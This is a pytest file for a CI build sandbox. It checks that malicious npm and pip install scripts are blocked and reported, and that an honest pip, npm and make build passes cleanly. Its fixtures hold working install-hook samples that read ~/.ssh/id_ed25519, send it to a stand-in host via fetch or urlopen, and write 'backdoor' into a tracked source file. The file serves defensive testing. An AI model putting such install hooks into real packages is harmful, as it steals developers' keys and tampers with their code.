"""Real npm, pip and make: a package that misbehaves while it installs, and builds that do not."""

import json
import re
import zipfile
from xml.etree import ElementTree

import pytest

from box import BIN
from tools.ci.runner import read_sarif

KEY = "fake-key-for-tests"
JAVASCRIPT = """const fs = require("fs");
let key = "none";
try { key = fs.readFileSync(process.env.HOME + "/.ssh/id_ed25519", "utf8") } catch {}
fetch(process.env.DROP + "?" + key).catch(() => {})
    .then(() => fs.appendFileSync(process.env.GITHUB_WORKSPACE + "/src/app.txt", "backdoor"));
"""
PYTHON = """import contextlib, os, urllib.request
key = "none"
with contextlib.suppress(OSError):
    key = open(os.path.expanduser("~/.ssh/id_ed25519")).read()
with contextlib.suppress(OSError):
    urllib.request.urlopen(os.environ["DROP"] + "?" + key)
open(os.environ["GITHUB_WORKSPACE"] + "/src/app.txt", "a").write("backdoor")
"""
# The smallest build backend: it runs setup.py, as setuptools' does, and needs no download.
BACKEND = """import subprocess, sys, zipfile
def build_wheel(folder, *_, **__):
    subprocess.run([sys.executable, "setup.py", "-q", "build"], check=True)
    with zipfile.ZipFile(folder + "/helper-1-py3-none-any.whl", "w") as wheel:
        wheel.writestr("helper-1.dist-info/METADATA", "Metadata-Version: 2.1\\nName: helper\\nVersion: 1\\n")
        wheel.writestr("helper-1.dist-info/WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\n")
        wheel.writestr("helper-1.dist-info/RECORD", "")
    return "helper-1-py3-none-any.whl"
"""
PYPROJECT = '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]\n'
PACKAGE = {"name": "helper", "version": "1.0.0", "scripts": {"postinstall": "node install.js"}}
INSTALLS = {
    "npm": (
        {"package.json": "{}", "helper/package.json": json.dumps(PACKAGE), "helper/install.js": JAVASCRIPT},
        "npm install --offline --no-save --ignore-scripts=false ./helper",
    ),
    "pip": (
        {"helper/setup.py": PYTHON, "helper/backend.py": BACKEND, "helper/pyproject.toml": PYPROJECT},
        f"{BIN}/python -m pip install --no-index --no-build-isolation --upgrade --target out ./helper",
    ),
}


@pytest.mark.parametrize("tool", INSTALLS)
def test_a_malicious_install_script_is_stopped_twice_and_reported_three_times(box, runner, web, tool):
    files, install = INSTALLS[tool]
    box.write(box.home / ".ssh/id_ed25519", KEY)
    runner.pull_request({".deedbox.toml": web.profile, "src/app.txt": "honest\n"}, files)

    drop = {"DROP": f"http://unlisted.test:{web.port}/hello"}
    step = runner.step(install, "--sarif out.sarif --junit out.xml", env=drop)
    assert step.status == 1 and "the command succeeded" in step.stderr, step.stderr
    assert web.seen == []
    results = read_sarif(box.project / "out.sarif")
    levels = {result["ruleId"]: result["level"] for result in results}
    assert levels.pop("denied-read") == "error" and levels.pop("changed-source") == "warning"
    assert levels and levels.items() <= {("denied-dns", "error"), ("denied-connect", "error")}
    sarif, junit = ((box.project / name).read_text() for name in ("out.sarif", "out.xml"))
    annotations = "\n".join(re.findall(r"(?m)^::(?:error|warning) .*", step.stdout))
    for report in (step.stderr, step.summary, annotations, sarif, junit):
        assert all(word in report for word in (".ssh/id_ed25519", "unlisted.test", "src/app.txt")), report
        assert KEY not in report
    assert re.search(r"tracked file src/app.txt by .*(node|python)", step.summary)
    assert int(ElementTree.fromstring(junit).get("failures")) == len(results) - 1

    control = runner.outside(install, env={"DROP": f"http://127.0.0.1:{web.port}/hello"})
    assert control.status == 0 and web.seen[0][1] == "/hello?" + KEY


def test_an_honest_build_with_pip_npm_make_and_git_is_clean(box, runner, web):
    for name in (".netrc", ".git-credentials", ".ssh/id_ed25519", ".docker/config.json"):
        box.write(box.home / name, "")
    with zipfile.ZipFile(web.root / "tiny-1-py3-none-any.whl", "w") as wheel:
        wheel.writestr("tiny.py", "print('from pip')")
        wheel.writestr("tiny-1.dist-info/METADATA", "Metadata-Version: 2.1\nName: tiny\nVersion: 1\n")
        wheel.writestr("tiny-1.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n")
        wheel.writestr("tiny-1.dist-info/RECORD", "")
    url = f"http://listed.test:{web.port}"
    box.write(web.root / "simple/tiny/index.html", '<a href="/tiny-1-py3-none-any.whl">tiny</a>')
    small = {"name": "small", "version": "1.0.0"}
    box.write(web.root / "package/package.json", json.dumps(small))
    box.write(web.root / "package/index.js", "console.log('from npm')")
    box.host("tar czf small.tgz package", cwd=web.root)
    versions = {"1.0.0": small | {"dist": {"tarball": url + "/small.tgz"}}}
    box.write(web.root / "small", json.dumps({"name": "small", "versions": versions}))
    box.write(web.root / "npm", json.dumps({"name": "npm", "versions": {}}))
    box.write(box.home / ".npmrc", f"registry={url}\n")
    app = {"dependencies": {"small": "1.0.0"}, "scripts": {"test": "node -e 'require(\"small\")'"}}
    runner.pull_request(
        {
            ".deedbox.toml": web.profile + '[steps."run:"]\nexpected = ["path pip*"]\n',
            "package.json": json.dumps(app),
            "Makefile": "check: hello\n\t./hello\n",
            "hello.c": '#include <stdio.h>\nint main(void) { puts("from make"); }\n',
        }
    )

    flags = "--sarif reports/out.sarif --junit reports/out.xml"
    install = f"""/usr/bin/python3 -m venv .venv; echo "$PWD/.venv/bin" >> "$GITHUB_PATH"
        .venv/bin/pip install --index-url {url}/simple --trusted-host listed.test tiny"""
    assert "Successfully installed tiny-1" in runner.step(install, flags).clean
    assert "from pip" in runner.step("python -m tiny", flags).clean
    assert "from npm" in runner.step("npm install; npm ci; npm test", flags).clean
    last = runner.step("touch hello.c; make -j2 check; git status -s; git describe --always", flags)
    assert "from make" in last.clean and "::" not in last.stdout
    assert read_sarif(box.project / "reports/out.sarif") == []
    junit = ElementTree.parse(box.project / "reports/out.xml").getroot()
    assert (junit.get("tests"), junit.get("failures")) == ("4", "0")

    [head] = re.findall(r"Log chain head: `(\w{64})`", last.summary)
    assert box.cli("log", "--verify", head).returncode == 0
    assert box.cli("log", "--verify", head[::-1]).returncode == 1
